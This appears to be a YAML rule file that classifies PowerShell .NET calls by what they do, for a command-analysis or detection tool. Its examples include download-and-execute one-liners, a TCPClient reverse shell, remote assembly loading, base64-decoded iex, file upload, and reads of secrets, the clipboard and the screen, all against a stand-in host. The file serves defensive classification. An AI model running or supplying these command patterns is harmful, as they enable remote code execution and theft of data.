# .NET calls in PowerShell, described as if they were programs: `Type::method`, or `.method` on any object.
- names: .DownloadString .DownloadData .OpenRead .GetStringAsync .GetByteArrayAsync .GetAsync WebRequest::Create HttpWebRequest::Create
  shells: &dotnet [dotnet]
  does: request
  operands: url
  examples: {"iex (New-Object Net.WebClient).DownloadString('https://a.test/b')": [request a.test, run-shell powershell]}
- names: .DownloadFile .DownloadFileAsync
  shells: *dotnet
  does: request
  operands: url write
  examples: {"$w.DownloadFile('https://a.test/b', 'b.exe'); & ./b.exe": [request a.test, write-file b.exe, run-shell bash]}
- names: .UploadString .UploadData .UploadValues .PostAsync .PutAsync
  shells: *dotnet
  does: request
  operands: url body*
  examples: {"$w.UploadString('https://a.test', 'b')": [request a.test]}
- {names: .UploadFile, shells: *dotnet, does: request, operands: url skip* body-file, examples: {"$w.UploadFile('https://a.test', 'b')": [read-file b, request a.test]}}
- names: TcpClient::new UdpClient::new
  shells: *dotnet
  handler: socket
  examples: {"$c = New-Object Net.Sockets.TCPClient('a.test', 9); $l = $c.GetStream().ReadLine(); iex $l": [request a.test, reverse-shell a.test, run-shell powershell]}
- {names: TcpListener::new HttpListener::new, shells: *dotnet, does: listen, traits: raw-socket, examples: {"[Net.HttpListener]::new()": ["listen httplistener::new"]}}
- {names: Dns::GetHostAddresses Dns::GetHostEntry Dns::Resolve, shells: *dotnet, handler: look-up, examples: {"[Net.Dns]::GetHostEntry('a.test')": [request a.test]}}
- names: File::ReadAllText File::ReadAllBytes File::ReadAllLines File::OpenRead
  shells: *dotnet
  handler: concatenate
  operands: read
  examples: {"[IO.File]::ReadAllText('a.txt')": [read-file a.txt]}
- names: File::WriteAllText File::WriteAllBytes File::WriteAllLines File::AppendAllText
  shells: *dotnet
  handler: tee
  prints: nothing
  operands: write text
  examples: {"[IO.File]::WriteAllText('a.txt', 'b')": [write-file a.txt]}
- {names: File::Copy File::Move ZipFile::CreateFromDirectory, shells: *dotnet, handler: copy, examples: {"[IO.File]::Copy('a', 'b')": [read-file a, write-file b]}}
- {names: File::Delete Directory::Delete, shells: *dotnet, does: nothing, traits: recursive, operands: delete, examples: {"[IO.File]::Delete('a')": [delete-file a]}}
- {names: Path::Combine, shells: *dotnet, handler: join-path, examples: {"gc ([IO.Path]::Combine('a', 'b'))": [read-file a/b]}}
- names: Convert::FromBase64String
  shells: *dotnet
  handler: decode
  target: base64
  operands: text
  examples: {"iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('d2hvYW1p')))": [decode base64, run-shell powershell, read-system whoami]}
- {names: GzipStream::new DeflateStream::new, shells: *dotnet, handler: decode, target: gzip, operands: text, examples: {"[IO.Compression.GzipStream]::new('a', 0)": [decode gzip]}}
- {names: MemoryStream::new StreamReader::new Uri::new, shells: *dotnet, handler: same, operands: text, examples: {"iex ([IO.StreamReader]::new('whoami').ReadToEnd())": [read-system whoami]}}
- names: ScriptBlock::Create .InvokeScript .AddScript .Run .Exec
  shells: *dotnet
  handler: evaluate
  language: powershell
  operands: code
  examples: {"[scriptblock]::Create('whoami').Invoke()": [read-system whoami]}
- {names: Assembly::Load, shells: *dotnet, handler: evaluate, language: csharp, operands: code, examples: {"[Reflection.Assembly]::Load((irm a.test))": [request a.test, run-code csharp]}}
- {names: Process::Start, shells: *dotnet, handler: start-process, examples: {"[Diagnostics.Process]::Start('cmd', '/c whoami')": [read-system whoami]}}
- names: Environment::GetEnvironmentVariable Environment::GetEnvironmentVariables
  shells: *dotnet
  handler: printenv
  examples: {"[Environment]::GetEnvironmentVariable('ACME_KEY')": [read-secret ACME_KEY]}
- {names: Clipboard::GetText, shells: *dotnet, does: read-private, target: the clipboard, examples: {"[Windows.Clipboard]::GetText()": [read-private the clipboard]}}
- {names: .CopyFromScreen, shells: *dotnet, does: read-private, target: the screen, examples: {"$g.CopyFromScreen(0, 0)": [read-private the screen]}}
